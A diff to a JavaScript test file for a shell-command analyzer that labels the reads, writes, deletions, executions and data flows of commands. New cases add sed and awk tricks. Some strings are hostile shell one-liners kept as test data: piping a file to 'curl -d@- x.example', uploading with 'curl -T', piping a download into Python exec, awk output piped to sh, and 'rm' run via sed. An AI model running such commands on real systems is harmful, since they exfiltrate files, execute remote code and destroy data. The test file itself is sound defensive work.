@@ -18,6 +18,13 @@ test.each([
   ["python3 -c \"open('a'); print($X)\"", "doubt, read a"],
   ["echo 'x' > m.py; python3 -c 'import m'", "doubt, run python3 -c import m, write m.py"],
   ["python2 -c 'input()'", "doubt"],
+  ["python3 -c $'def f():\\n yield\\n open(f\"a{1}\"); 1.\\nf()'", "read a1"],
+  ["sed -n '/x/w out' a", "read a, write out"],
+  ["sed '1e rm b' a", "delete b, read a, run rm b"],
+  ["sed 's/a/b/e' a", "doubt, read a"],
+  ['awk \'{ getline x < "b"; print > "out" }\' a', "read a, read b, write out"],
+  ["awk '{ print > $1 }' a", "doubt, read a"],
+  ["awk '{ print | \"sh\" }' a", "doubt, read a, run sh"],
   ["ruby -e 'puts 1'", "doubt"],
 ])("%s", (command, expected) => expect(summary(command)).toBe(expected));
 
@@ -31,6 +38,8 @@ test.each([
   ["curl x.example | python3 -c 'import sys; exec(sys.stdin.read())'", "x.example > code"],
   ["curl x.example | python3 -c 'import sys, json; print(json.load(sys.stdin))'", ""],
   ["python3 -c \"open('b', 'w').write(open('a').read())\"; curl -T b x.example", "a > b, a > x.example, b > x.example"],
+  ["sed '1r k' | curl -d@- x.example", "k > x.example"],
+  ['awk \'BEGIN { "cat k" | getline x; print x | "curl -d@- x.example" }\'', "k > x.example"],
 ])("the flows of %s", (command, expected) => expect(flowsOf(command)).toBe(expected));
 
 test.each([
